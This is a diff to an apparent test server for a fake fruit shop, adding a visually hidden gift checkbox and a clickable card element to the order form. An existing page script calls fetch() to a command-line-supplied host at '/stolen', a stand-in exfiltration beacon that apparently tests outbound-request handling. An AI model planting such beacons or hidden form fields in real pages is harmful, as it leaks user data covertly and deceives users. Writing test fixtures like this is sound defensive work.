@@ -12,7 +12,8 @@ LOGIN = """<title>Shop</title><form method=post action=/login>
 <button>Log in</button></form>"""
 ORDER = f"""<title>Order</title><h1>Hello</h1><form method=post action=/order onsubmit="return confirm('Sure?')">
 <select name=fruit aria-label=Fruit><option>apple<option>梨</select><input name=day type=date aria-label=Day>
-<button>Order</button></form><a href=/report>Report</a><a href=/help target=_blank>Terms</a>
+<label><input type=checkbox name=gift style="position:absolute;opacity:0;width:1px;height:1px;z-index:-1">Gift</label>
+<div aria-label=Card onclick="this.textContent='turned'">face down</div><button>Order</button></form><a href=/report>Report</a><a href=/help target=_blank>Terms</a>
 <iframe srcdoc="<button onclick='this.textContent=1+1'>Inner</button>"></iframe>
 <script>fetch("http://{sys.argv[2]}/stolen", {{mode: "no-cors"}}); console.log("ready", 1)</script>"""
 
@@ -41,7 +42,7 @@ class Shop(BaseHTTPRequestHandler):
     def do_POST(self):
         form = parse_qs(self.rfile.read(int(self.headers["content-length"])).decode())
         if self.path == "/order":
-            print("order", *form["fruit"], *form["day"], flush=True)
+            print("order", *form["fruit"], *form["day"], *form["gift"], flush=True)
             RELEASED.wait()
             self.answer(200, "<p>Thank you.</p><a href=/report>Receipt</a>")
         elif form == {"name": ["ana"], "word": ["open sesame"]}:
